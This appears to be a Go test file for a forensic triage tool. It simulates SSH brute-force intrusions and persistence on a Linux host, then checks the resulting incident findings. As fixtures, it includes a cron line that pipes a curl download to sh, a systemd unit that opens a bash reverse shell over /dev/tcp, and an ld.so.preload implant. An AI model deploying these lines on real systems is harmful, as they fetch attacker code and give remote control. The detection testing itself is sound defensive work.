package incident_test

import (
	"bytes"
	"crypto/ed25519"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"golang.org/x/crypto/ssh"

	"github.com/daubert-dfir/daubert/internal/casefile/finding"
	"github.com/daubert-dfir/daubert/internal/testkit/journaltest"
	"github.com/daubert-dfir/daubert/internal/testkit/scenetest"
)

func TestAGuessedSSHPasswordAndWhatFollowed(t *testing.T) {
	for _, audit := range []scenetest.Audit{scenetest.Enriched, scenetest.Raw, scenetest.NoAudit} {
		t.Run(string(audit), func(t *testing.T) {
			h := scenetest.New(false).Linux("web01", audit)
			owner := h.SSH("deploy", office)
			owner.AddUser("intern")
			owner.Exit()
			h.Wait(time.Hour)
			colleague := h.SSH("ops", "10.1.0.51")

			h.At(11 * time.Hour)
			h.Guess(40, "deploy", intruder)
			s := h.SSH("deploy", intruder)
			s.Enter("id")
			s.Enter("sudo", "wget", "https://cdn.sync.example/syncd", "-O", "/usr/local/bin/syncd")
			colleague.Enter("sudo", "systemctl", "restart", "nginx")
			colleague.Enter("wget", "https://mirror.example/notes.txt")
			s.Enter("sudo", "chmod", "+x", "/usr/local/bin/syncd")
			s.Enter("sudo", "sh", "-c", "echo '*/10 * * * * root /usr/local/bin/syncd' > /etc/cron.d/syncd")
			s.AddUser("support")
			s.Exit()
			h.At(11*time.Hour + 10*time.Minute)
			h.Cron("/usr/local/bin/syncd")
			h.Cron("/usr/sbin/logrotate /etc/logrotate.conf")
			h.Wait(time.Hour)
			h.SSH("deploy", office).Enter("sudo", "apt-get", "upgrade")

			c := triage(t, h.Scene)
			c.wantIncidents(1)
			c.wantIn(c.question("entry").Short, "guessing", "deploy", "SSH", intruder)
			c.wantIn(c.question("start").Short, "2025-03-03 11:00:00")
			c.wantIn(c.question("last").Short, "2025-03-03 11:10:00")
			c.wantIn(c.Summary.Text, "account support", "cron")
			c.wantIn(c.answer("persistence"), "support", "/etc/cron.d/syncd")
			c.wantIn(c.indicators(), intruder, "https://cdn.sync.example/syncd", "path /usr/local/bin/syncd")
			c.wantIn(c.remediation(), "Block "+intruder, "password of deploy", "Disable the account support")
			told := c.indicators() + c.remediation() + c.answer("scope") + c.story()
			c.wantNotIn(told, "intern ", "ops", office, "nginx", "mirror.example", "logrotate", "apt-get")
			if result := c.audit(); !result.Verified {
				t.Error(result.Failures)
			}
		})
	}
}

// journalHost is a root in UAC's layout, with a journal and no auth.log unless one is asked for.
type journalHost struct {
	*scenetest.Scene
	journal  journaltest.Writer
	authLog  bool
	modified map[string]time.Time
}

const uacRoot = "uac-output/[root]/"

func (h *journalHost) log(tag string, pid int, message string) {
	h.Wait(2 * time.Second)
	h.journal.Add(h.Now, "_HOSTNAME=web01", "SYSLOG_IDENTIFIER="+tag, fmt.Sprint("_PID=", pid), "MESSAGE="+message)
	if h.authLog {
		h.Append(uacRoot+"var/log/auth.log", fmt.Appendf(nil, "%s web01 %s[%d]: %s\n", h.Now.Add(time.Millisecond).Format(time.RFC3339Nano),
			tag, pid, message))
	}
}

func (h *journalHost) write(file, content string) {
	h.Wait(time.Minute)
	h.Append(uacRoot+file, []byte(content+"\n"))
	h.modified[file] = h.Now
}

func (h *journalHost) triage(t *testing.T) *triaged {
	h.Append(uacRoot+"var/log/journal/0123/system.journal", h.journal.Bytes())
	h.Append("uac-output/live_response/process/ps.txt", []byte("PID\n"))
	folder := h.Write(t)
	for file, at := range h.modified {
		must(t, os.Chtimes(filepath.Join(folder, uacRoot, file), at, at))
	}
	return triageFolder(t, folder)
}

func sshKey(t *testing.T, seed byte) (line, fingerprint string) {
	key, err := ssh.NewPublicKey(ed25519.PublicKey(bytes.Repeat([]byte{seed}, ed25519.PublicKeySize)))
	must(t, err)
	return strings.TrimSpace(string(ssh.MarshalAuthorizedKey(key))), ssh.FingerprintSHA256(key)
}

func TestAGuessedPasswordThenAKeyAndAUnitInAJournal(t *testing.T) {
	ownKey, ownPrint := sshKey(t, 1)
	newKey, newPrint := sshKey(t, 2)
	for _, authLog := range []bool{false, true} {
		h := &journalHost{Scene: scenetest.New(false), authLog: authLog, modified: map[string]time.Time{}}
		h.write("root/.ssh/authorized_keys", ownKey)
		h.write("usr/lib/systemd/system/ssh.service", "[Service]\nExecStart=/usr/sbin/sshd -D\n[Install]\nWantedBy=multi-user.target")
		h.write("etc/systemd/system/shop.service", "[Service]\nExecStart=/opt/shop/shop\n[Install]\nWantedBy=multi-user.target")
		h.write("etc/crontab", "17 * * * * root cd / && run-parts --report /etc/cron.hourly")
		h.At(11 * time.Hour)
		for i := range 30 {
			h.log("sshd", 100+i, "Failed password for root from "+intruder+" port 4000 ssh2")
		}
		h.log("sshd", 200, "Accepted password for root from "+intruder+" port 4001 ssh2")
		h.write("root/.ssh/authorized_keys", newKey)
		h.write("etc/systemd/system/syncd.service", "[Service]\nExecStart=/usr/local/bin/syncd\n[Install]\nWantedBy=multi-user.target")
		h.write("etc/crontab", "*/10 * * * * root /usr/local/bin/syncd --check")
		h.log("sshd", 200, "pam_unix(sshd:session): session closed for user root")
		h.Wait(time.Hour)
		h.log("sshd", 300, "Accepted publickey for root from "+office+" port 4002 ssh2: ED25519 "+ownPrint)
		h.log("sshd", 400, "Accepted publickey for root from "+controlServer+" port 4003 ssh2: ED25519 "+newPrint)

		c := h.triage(t)
		c.wantIncidents(1)
		c.wantIn(c.question("entry").Short, "guessing", "root", "SSH", intruder)
		c.wantIn(c.answer("persistence"), "service syncd.service on web01", "/root/.ssh/authorized_keys", newPrint, "syncd --check")
		c.wantIn(c.indicators(), intruder, controlServer, "path /usr/local/bin/syncd")
		c.wantNotIn(c.indicators()+c.remediation()+c.answer("persistence")+c.story(), office, ownPrint, "shop", "ssh.service", "run-parts")
		for _, f := range c.findings {
			if f.Title == "SSH logon succeeded after password guessing" && f.Matches != 31 {
				t.Errorf("with auth.log %t, %d records are counted", authLog, f.Matches)
			}
		}
		if hosts := c.read().Coverage.Hosts; len(hosts) != 1 {
			t.Errorf("%d hosts", len(hosts))
		}
		if result := c.audit(); !result.Verified {
			t.Error(result.Failures)
		}
	}
}

func TestALogonBeforeTheGuessingIsNotTheGuessedOne(t *testing.T) {
	h := &journalHost{Scene: scenetest.New(false), authLog: true, modified: map[string]time.Time{}}
	h.write("etc/crontab", "17 * * * * root cd / && run-parts --report /etc/cron.hourly")
	h.At(11 * time.Hour)
	h.log("sshd", 50, "Accepted password for kim from "+intruder+" port 3999 ssh2")
	h.Wait(20 * time.Minute)
	for i := range 30 {
		h.log("sshd", 100+i, "Failed password for root from "+intruder+" port 4000 ssh2")
	}
	h.log("sshd", 200, "Accepted password for root from "+intruder+" port 4001 ssh2")
	c := h.triage(t)
	c.wantIncidents(1)
	at := slices.IndexFunc(c.findings, func(f *finding.Finding) bool { return f.Title == "SSH logon succeeded after password guessing" })
	if at < 0 {
		t.Fatalf("the guessing is not found:\n%s", c)
	}
	cited := fmt.Sprint(c.findings[at].Claims)
	c.wantIn(cited, "root logged on")
	c.wantNotIn(cited, "kim")
}

func TestEachSevereStartUpFileIsAFindingAndIsTold(t *testing.T) {
	h := &journalHost{Scene: scenetest.New(false), modified: map[string]time.Time{}}
	h.log("sshd", 100, "Accepted password for bob from "+office+" port 4000 ssh2")
	h.Wait(24 * time.Hour)
	files := map[string]string{
		"etc/cron.d/x":                  "@reboot root curl http://" + intruder + "/b | sh",
		"etc/systemd/system/bd.service": "[Service]\nExecStart=/bin/bash -c 'bash -i >& /dev/tcp/" + controlServer + "/4444 0>&1'",
		"etc/ld.so.preload":             "/dev/shm/.x.so",
		// These two have one name, line and command.
		"etc/cron.d/root":              "@reboot root /tmp/run.sh",
		"var/spool/cron/crontabs/root": "@reboot /tmp/run.sh",
	}
	for file, content := range files {
		h.Append(uacRoot+file, []byte(content+"\n"))
		h.modified[file] = h.Now // as when a collector copies them
	}

	c := h.triage(t)
	if len(c.findings) != len(files) {
		c.errorf("%d findings on %d files", len(c.findings), len(files))
	}
	c.wantIn(c.Summary.Text, "cron entry x", "service bd.service", "ld.so.preload")
	c.wantIn(c.answer("persistence"), "/etc/cron.d/x", "bd.service")
	c.wantIn(c.remediation(), "copy of the cron entry /etc/cron.d/x", "copy of the service bd.service")
	c.wantIn(c.answer("next"), "ld.so.preload", "/dev/shm/.x.so", "/etc/cron.d/root", "/var/spool/cron/crontabs/root")
	_, blocked, _ := strings.Cut(c.remediation(), "Block ")
	blocked, _, _ = strings.Cut(blocked, " at the firewall")
	c.wantIn(blocked, intruder, controlServer)
}

func TestASecondAccountFromTheIntrudersAddressIsTheirs(t *testing.T) {
	h := scenetest.New(false).Linux("web01", scenetest.NoAudit)
	h.Guess(40, "deploy", intruder)
	h.SSH("deploy", intruder).Exit()
	h.Wait(3 * time.Hour)
	second := h.SSH("backup", intruder)
	second.Enter("sudo", "wget", "https://cdn.sync.example/syncd", "-O", "/usr/local/bin/syncd")
	second.Exit()
	c := triage(t, h.Scene)
	c.wantIncidents(1)
	c.wantIn(c.indicators(), "https://cdn.sync.example/syncd")
	c.wantIn(c.remediation(), "password of deploy", "backup")
	c.wantIn(c.String(), "backup logged on over SSH from "+intruder)
}
